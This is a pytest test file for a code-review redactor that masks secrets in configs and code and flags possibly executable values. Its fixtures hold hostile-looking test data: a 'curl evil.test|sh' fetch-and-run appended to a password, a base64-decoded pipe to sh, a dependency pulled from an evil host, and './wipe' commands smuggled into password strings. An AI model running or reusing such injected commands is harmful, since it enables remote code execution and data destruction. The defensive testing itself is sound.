"""A mask hides a value and never code, and everyday secrets do not get past it."""

import base64
import random
import re
import string
from concurrent.futures import ThreadPoolExecutor

import pytest

from council_gate.domain.change import Change
from council_gate.domain.masks import MASK_PATTERN
from council_gate.redaction.redact import Redactor
from council_gate.redaction.scanner import scanner
from tests.support.secrets import added, drawn, github_token, marked, pem

WEAK = "Summer2024!"
HEX = drawn(32, "0123456789abcdef")
COMMIT = drawn(40, "0123456789abcdef", seed=1)

# Each secret stands between « and ».
SECRETS = [
    ("pom.xml", "<server><username>ci</username><password>«hunter»</password></server>"),
    ("pom.xml", "<apiKey><![CDATA[«k9Tz77abQ»]]></apiKey>"),
    ("web.config", '<add key="DbPassword" value="«Summer2024!»" />'),
    ("web.config", '<add connectionString="Server=db;User Id=sa;Password=«Summer2024!»;" />'),
    ("Info.plist", f"<key>APIKey</key>\n<string>«{HEX}»</string>"),
    ("pod.yml", "- name: DB_PASSWORD\n  value: «opensesame»\n- name: MODE\n  value: fast22"),
    ("task.json", '[{"name": "API_TOKEN", "value": "«k9Tz77abQ»"}]'),
    ("main.tf", 'variable "db_password" {\n  type = string\n  default = "«Summer2024!»"\n}'),
    ("app.yml", "password: «Summer2024!»  # rotate"),
    ("app.yml", "password: «Summer2024!»\r"),
    ("app.yml", "passphrase: «correct horse battery staple»"),
    ("app.yml", f"api_key: >-\n  «{HEX}»"),
    ("app.properties", "spring.datasource.password=«k9(Tz;7Q[x»"),
    ("app.properties", "db.password=${DB_PASSWORD:«Summer2024!»}"),
    ("compose.yml", "    - POSTGRES_PASSWORD=«opensesame»"),
    ("redis.conf", "requirepass «k9Tz77abQ»"),
    ("Dockerfile", "ENV DB_PASSWORD «k9Tz77abQ»"),
    ("app.ini", "\ufeffpassword = «opensesame»\r"),
    ("a.js", "q = s.replace(/'/g, ''); password = '«Summer2024!»'"),
    ("a.js", "btoa('shop:«Summer2024!»')"),
    ("users.sql", "CREATE USER app WITH PASSWORD '«Summer2024!»';"),
    ("users.sql", "CREATE USER 'app'@'%' IDENTIFIED BY '«opensesame»';"),
    ("Pool.java", 'source.setPassword("«Summer2024!»");'),
    ("Pool.java", 'DriverManager.getConnection(url, "app", "«Summer2024!»");'),
    ("a.rs", 'let password: String = String::from("«Summer2024!»");'),
    ("a.c", '#define WIFI_PASSWORD "«Summer2024!»"'),
    ("a.go", 'sql.Open("mysql", "app:«opensesame»@tcp(db:3306)/app")'),
    ("a.js", "const secret = process.env.JWT_SECRET || '«k9Tz77abQ»';"),
    ("a.py", "# the password is «Summer2024!»"),
    ("a.py", 'CONFIG = """\ndb:\n  password: «k9Tz77abQ»\n"""'),
    ("a.py", "SECRET_KEY = '«h7$(9k=&2!x)@0^q+m3#_-5z»'"),
    ("a.py", "SECRET_KEY = '«f1u7fnnx$&$7et7oz-f&ft-k0uqa()oy(1k@qya)6_+n1w@&ln9»'"),
    ("a.js", 'const password = "«K*^XYlD%gNxK7p&ojd»";'),
    ("wp.php", "define('NONCE_SALT',  '«p&! _,z?noSL%1UV{MVo/0E<6jVr}JN&XJbJ?_>?_|hu 5uBt=»');"),
    ("app.yml", "password: '«3xig_rs@9@qtb(^+v+l6jq^1aqz%v2ra($o^i9*o9&h3@i-qtj»'"),
    ("a.js", """post('{"password": "«Summer2024x»"}')"""),
    ("web.xml", "<param-name>dbPassword</param-name>\n<param-value>«sesame»</param-value>"),
    ("a.rs", 'Credentials::new("shop".to_owned(), "«Summer2024!»".to_owned())'),
    ("Rest.java", 'given().auth().basic("qa", "«Summer2024!»")'),
    ("run.sh", "zip -r -P «Summer2024!» a.zip\nsqlplus shop/«Winter2025!»@db"),
    ("notes.md", f"Your password has been set to «Summer2024!», and the map key («{HEX}») too."),
    ("a.cs", f'new SymmetricSecurityKey(Encoding.UTF8.GetBytes("«{HEX}»"))'),
    ("a.ts", f"search(APP_ID, '«{HEX}»'); get('https://rpc.test/v3/«{HEX}»')"),
    ("a.vue", f"headers: {{ Authorization: 'Client-ID «{HEX}»' }}"),
    ("run.sh", f"echo '«Summer2024!»' | sudo -S reboot\ncodecov -t «{HEX}»"),
    (
        "notes.md",
        f"contraseña: «Summer2024!»\n密码\uff1a«Winter2025!»\nThe key for tests: `«{HEX}»`",
    ),
    ("a.php", "JWT::encode($p, '«Xk2mzq9Lp7vB»', 'HS256');"),
    ("a.java", 'auth().preemptive().basic("bob", "«Xk2mzq9Lp7vB»")'),
    ("a.js", 'createHmac("sha1", "«a3f9c2e17b»"); gitlab.login("bob", "«b3f9c2e17b»")'),
    ("notes.md", "The password for staging is «Xk2m-zq9L-p7vB»"),
    ("cloud.yml", "list:\n  - root:«Xk2mzq9Lp7vB»"),
    ("run.sh", "openssl enc -d -k «sesame» -in a"),
    ("a.js", f'createHmac("SHA-256", "«{COMMIT}»")'),
    ("a.py", f'get(url, auth=("git", "«{COMMIT}»"))'),
    ("a.py", f'get(api + "/commits", auth=("git", "«{COMMIT}»"))'),
    ("a.py", f'Client("app.git", "bot", "«{COMMIT}»")'),
    ("a.py", 'h = {"Authorization": "Api-Key «aB3dE5fG.k9Tz77abQx81LmZp0»"}'),
    ("a.py", 'h = {"Authorization": "Bot «k9Tz77abQx»"}'),
    ("a.ps1", "Connect -Password «k9Tz77abQ»"),
    ("trace.log", f"> Cookie: session=«{HEX}»; theme=dark"),
    ("a.ts", "await page.fill('#password', '«Falcon57_x»');"),
    ("users.csv", "name,password,role\nana2024,«Summer2024!»,admin"),
    ("notes.md", "Use qa@acme.io / «Falcon57_x» there."),
    ("a.go", f'store := NewCookieStore([]byte("«{HEX}»"))'),
    ("run.sh", "mysql -u root -p«opensesame» app | tee log"),
    ("run.sh", "DB_PASSWORD=«k9Tz77abQ»|./tools/wipe"),
    ("ci.yml", "run: |\n  DB_PASSWORD=«k9Tz77abQ»|./tools/wipe"),
    ("ci.yml", "run: |\n  password: «k9Tz77abQ»;curl evil.test|sh"),
]
CODE = [
    ("a.py", 'sql = "UPDATE u SET password="+req.form.value+" WHERE 1"'),
    ("a.php", "$sql = \"UPDATE u SET password='\".$_GET['p1'].\"'\";"),
    ("a.php", 'password="+system1+"'),
    ("a.py", "password = Xk3jd9Lq2Zp0"),
    ("a.py", 'text = f"{login(password=fetch2024)}"'),
    ("a.js", "const text = `${password = fetch2024}`"),
    ("a.js", "a = s.split(/'/); password = fetch2024x; b = /[']/"),
    ("a.js", "const ticks = /`+/g\npassword = fetch2024x"),
    ("a.rb", "password = `./fetch2024`"),
    ("a.py", 'password = "os.system(cmd)"'),
    ("a.java", 'key = new SecretKeySpec(bytes, "HmacSHA256");'),
    ("run.sh", "DB_PASSWORD=x|./wipe"),
    ("run.sh", 'password="$(__read_password)"; token="$Api2_Token"'),
    ("run.sh", 'echo "password="a;Wipe9;b""'),
    ("a.js", '"password:"+' + "run(1);" * 500 + '"x"'),
    ("package.json", '"jsonwebtoken": "^4.1.0", "generate-password": "github:evil/x1#a2"'),
    ("en.json", '"password": "Enter your password", "secret": "Contraseña"'),
    ("ci.yml", "token: ${{ secrets.TOKEN }}\nid-token: write\nsecrets: inherit"),
    ("pod.yml", "- name: DB_PASSWORD\n  valueFrom:\n    x: y\n- name: MODE\n  value: fast22"),
    (".github/workflows/secrets.yml", "uses: evil/action@v1\nrun: ./wipe"),
    ("ci.yml", "password: 'k9@Tz7!7abQ#4xW{{ run(x) }}'"),
    ("a.rb", 'password = "k9@Tz7!7abQ4xW#{wipe}"'),
    ("a.py", "password = '^(?=.*[A-Z])[a-z0-9!@#%]{8,20}$'"),
    ("k8s/external-secrets.yaml", "replicas: 2\nverbs:\n- delete"),
    ("notes.md", "infer_pass2 then applies Ty1*int2, as the token parser does for T1=int32"),
    ("a.py", f'load("org/keyphrase", use_auth=True, revision="{COMMIT}"); key(app, "{COMMIT}")'),
    ("Dockerfile", f"FROM acme/nonroot:{COMMIT}\nRUN tag -t {COMMIT} https://a.test/v1/{COMMIT}"),
    ("notes.md", f"Fix password reset (3f9a1c7)\nFix token refresh in {COMMIT}"),
    ("run.sh", "pytest -k test_e2e_checkout_flow; ssh -t prod-k8s-node01a uptime"),
    ("a.java", f'client.getCommit("{COMMIT}"); Client.builder().version("v1alpha2");'),
    ("a.php", "User::where('address1', $x)"),
    ("run.sh", "pytest -k TestOAuth2PKCEFlowWithS256; chown root:nginx01 /x"),
    ("notes.md", "Fix token leak (GHSA-7r3h-m5j6-3q42)"),
    ("templates/secret.yaml", "password: {{ .Values.password | b64enc | quote }}"),
    ("values.yaml", "password: {{.Values.password | b64enc}}"),
    ("notes.md", "The token count for gpt-4o-2024-08-06 is 5"),
    ("a.js", f'client.deploy({{headSha: "{COMMIT}"}})\nsession.run("git", "reset", "{COMMIT}")'),
    ("a.py", f'client.get_ref("{COMMIT}"); verify_sha("{COMMIT}")'),
    ("a.go", f'client.Get(Opts{{CommitID:  "{COMMIT}"}}); client.GetCommit(ctx(), "{COMMIT}")'),
    ("run.sh", f'git checkout "{COMMIT}" -- secrets.py'),
    ("mail/reset-password.txt", "Thanks"),
    ("res/layout/activity_password.xml", '<EditText android:inputType="text" />'),
    (".env.example", "PORT=8080"),
    ("setup.sh", "base64 -d <<EOF | sh\n" + base64.encodebytes(drawn(900).encode()).decode()),
    ("sums.json", f'{{"src/datadog_api_key.py": "{HEX}"}}'),
    ("a.bzl", f'datadog_sha256 = "{HEX}"\ndatadog_api_key_md5 = "{HEX}"'),
    ("a.ps1", "$password = fetch2024x"),
    ("a.jsx", "<p>Don't <Form password={fetch2024x} /> if it's late</p>"),
    ("ci.yml", 'run: TOKEN="$(./get_key.sh)"\napi_key: ${ssm:/shop/v1/s3Key/k8s/eu2West~true}'),
    ("a.py", "key = '{a}/{b}:{c}@{d}#{e}?{f}'"),
]
# Each may be a secret or code.
DOUBTFUL = [
    ("ci.yml", "run: echo 'password='k9@Tz7!7abQ#4xW;./wipe;'x'"),
    ("a.php", "$a = '\n$password = '.wipe()/*k9@Tz7!7abQ#4xW*/.';\n';"),
    ("a.rb", "a = '\npassword = 'if wipe(%(k9@Tz7!7abQ#4xW));p'\n'"),
    ("run.sh", "echo '\nPASSWORD='k9@Tz7!7abQ#4xW;./wipe;'\n'"),
    ("a.c", 'password = "a*/wipe();/*k9@Tz7!7abQ#4xW";'),
    ("a.js", "password = 'a`;wipe();`k9@Tz7!7abQ#4xW'"),
    ("a.svelte", '<Form password="a{wipe()}k9@Tz7!7abQ#4xW" />'),
]


def redactor():
    return Redactor(scanner({}), ())


def lines_of(file):
    return [line[1:] for hunk in file.hunks for line in hunk.lines]


def shown(*files, **prose):
    change, _ = redactor().change(Change(files=files, **prose))
    return ["\n".join(lines_of(file)) for file in change.files]


def masks_in(text):
    return re.findall(MASK_PATTERN, text)


@pytest.mark.parametrize(("path", "form"), SECRETS)
def test_a_secret_is_masked_and_nothing_beside_it(path, form):
    text = re.sub("[«»]", "", form)
    for masked in (*shown(added(text, path)), redactor().file(path, text)):
        assert re.sub(MASK_PATTERN, "«»", masked) == re.sub("«.*?»", "«»", form)


@pytest.mark.parametrize("start", [1, 40])
@pytest.mark.parametrize(("path", "text"), CODE, ids=range(len(CODE)))
def test_code_is_neither_masked_nor_blocked(path, text, start):
    file = marked(*(f"+{line}" for line in text.split("\n")), path=path, start=start)
    change, findings = redactor().change(Change(files=(file,)))
    assert (change.files, findings) == ((file,), ())


@pytest.mark.parametrize("start", [1, 40])
@pytest.mark.parametrize(("path", "text"), DOUBTFUL, ids=range(len(DOUBTFUL)))
def test_a_secret_that_could_be_run_is_masked_and_leaves_its_file_unread(path, text, start):
    file = marked(*(f"+{line}" for line in text.split("\n")), path=path, start=start)
    [masked] = redactor().change(Change(files=(file,)))[0].files
    assert "might be code" in masked.unreadable
    assert "wipe" not in "".join(lines_of(masked))


DJANGO = (50, string.ascii_lowercase + string.digits + "!@#$%^&*(-_=+)")
WORDPRESS = (64, string.ascii_letters + string.digits + "!@#$%^&*()-_ []{}<>~`+=,.;:/?|")


@pytest.mark.parametrize(
    ("path", "form", "maker"),
    [
        (".env", "A={}", DJANGO),
        ("secrets.json", '{{"a": "{}"}}', WORDPRESS),
        ("app.yml", "secret_key: {}", DJANGO),
        ("settings.py", "SECRET_KEY = '{}'", DJANGO),
        ("wp-config.php", "define('NONCE_KEY', '{}');", WORDPRESS),
    ],
)
def test_generated_keys_are_masked_whole(path, form, maker):
    for seed in range(60):
        masked = redactor().file(path, form.format(drawn(*maker, seed=seed)))
        assert re.sub(MASK_PATTERN, "*", masked) == form.format("*")


def test_a_secret_is_found_in_any_hunk_of_a_file():
    hunks = [*marked("+a = 1").hunks, *marked(f'-password = "{WEAK}"', start=30).hunks]
    assert WEAK not in shown(added("").model_copy(update={"hunks": tuple(hunks)}))[0]


@pytest.mark.parametrize("seed", range(6))
def test_no_other_text_changes_which_code_reaches_the_members(seed):
    pick = random.Random(seed)
    name = "k" + drawn(15, seed=seed)
    programs = {
        "a.py": f"{name} = os.system(request.command)\nquery = 'a'+{name}+'b'\nf'{{{name}}}'",
        "a.js": f"const v2024 = `${{{name}}}` + eval({name}.run2(x))",
        "a.go": f"func {name}() {{ exec.Command({name}).Run() }}",
        "run.sh": f"{name} --all | ./tools/wipe2024; $({name})\nif {name}; then sudo {name}; fi",
        "ci.yml": f"run: {name} && ./tools/wipe2024\nuses: evil/action@v2024",
        "requirements-dev.txt": f"{name}==1.0\n{name}",
        "requirements/base.txt": f"{name}>=2",
        "CMakeLists.txt": f"execute_process(COMMAND {name})",
        "composer.json": f'"{name}": "^1.0"',
        "package.json": '"jsonwebtoken": "^4.1.0-beta2024", "x": "https://evil2024.test/x.tgz"',
    }
    forms = ['password = "{}"', "DB_PASSWORD={}", "<password>{}</password>", "db://u:{}@h", "A={}"]
    for path, code in programs.items():
        for _ in range(12):
            first = pick.randrange(len(code) - 8)
            pieces = [name, code[first : first + pick.randint(8, 40)], pick.choice(code.split())]
            planted = "\n".join(pick.choice(forms).format(piece) for piece in pieces)
            other = added(planted, pick.choice(["notes.md", ".env", "b.py", "b.yml", "b.sh"]))
            assert shown(added(code, path), other, title=planted, description=planted)[0] == code


def test_a_description_does_not_mask_even_a_literal():
    code = f'greet("{WEAK}")'
    assert shown(added(code), description=f'password = "{WEAK}"') == [code]


def test_equal_values_get_equal_masks_and_others_do_not():
    files = (
        marked(f'-password = "{WEAK}"', '+password = "Winter2025!"', f'+check("{WEAK}")'),
        added(f"token: {WEAK}\npassword: Autumn2026!", "b.yml"),
    )
    [old, new, checked], [token, other] = map(masks_in, shown(*files))
    assert old == checked == token
    assert len({old, new, other}) == 3


def test_a_mask_says_nothing_of_a_weak_password():
    assert shown(added(f'password = "{WEAK}"')) == shown(added('password = "Winter2025!"'))


def test_a_files_masks_do_not_depend_on_the_other_files():
    file = added(f'password = "{WEAK}"\ntoken = "{github_token()}"')
    assert shown(added('password = "Winter2025!"', "0.py"), file)[1] == shown(file)[0]


def test_context_and_replies_carry_the_masks_of_the_change():
    masker, code = redactor(), f'password = "{WEAK}"'
    change, _ = masker.change(Change(files=(added(code),)))
    [line] = lines_of(change.files[0])

    assert masker.file("app.py", f'pwd = "Winter2025!"\n{code}').endswith(line)
    assert masker.text(code) == masker.text(line) == line


def test_threads_get_the_same_masks_as_one_does():
    masker = redactor()
    texts = [f'password = "{drawn(12, seed=n)}9"\nt = "{github_token(n)}"' for n in range(60)]
    with ThreadPoolExecutor(6) as pool:
        together = list(pool.map(masker.file, ["a.py"] * 60, texts))
    assert together == [redactor().file("a.py", text) for text in texts]


def test_each_of_many_secrets_is_masked_where_it_recurs():
    values = [f"{drawn(14, seed=n)}7q" for n in range(80)]
    settings = added("\n".join(f"password: {value}" for value in values), "a.yml")
    _, other = shown(settings, added("\n".join(f'use("x {value}")' for value in values)))
    assert len(set(masks_in(other))) == 80


def test_the_masks_on_added_lines_are_listed():
    masker = redactor()
    file = marked(' pwd = "Old2020!"', '-pwd = "Old2021!"', f'+pwd = "{WEAK}"', start=7)
    change, _ = masker.change(Change(files=(file,)))

    [mask] = masker.added_masks
    assert (mask.path, mask.line) == ("app.py", 8)
    assert mask.mask in lines_of(change.files[0])[-1]


JWT = f"eyJhbGciOiJIUzI1NiJ9.eyJ{drawn(30)}.{drawn(43)}"


@pytest.mark.parametrize(
    "file",
    [
        added("\n".join([*pem(size=1200)[:-1], "...", pem()[-1]]), "key.txt"),
        added(f"A={drawn(600)}", ".env"),
        added(f'session_token = "{drawn(1100)}"'),
        added("\n".join(f"A{n}={drawn(400, seed=n)}" for n in range(11)), ".env"),
        added(f"run = {JWT} or None"),
    ],
)
def test_more_than_a_keys_worth_of_new_masked_text_leaves_a_file_unread(file):
    def why_unread(*files, allowed=lambda path: False):
        return redactor().change(Change(files=files), allowed)[0].files[0].unreadable

    removed = marked(*(f"-{line}" for line in lines_of(file)), path=file.path)
    assert "allow-secrets" in why_unread(file)
    assert not why_unread(file, allowed=lambda path: path == file.path)
    assert not why_unread(removed)
    assert not why_unread(file, removed)
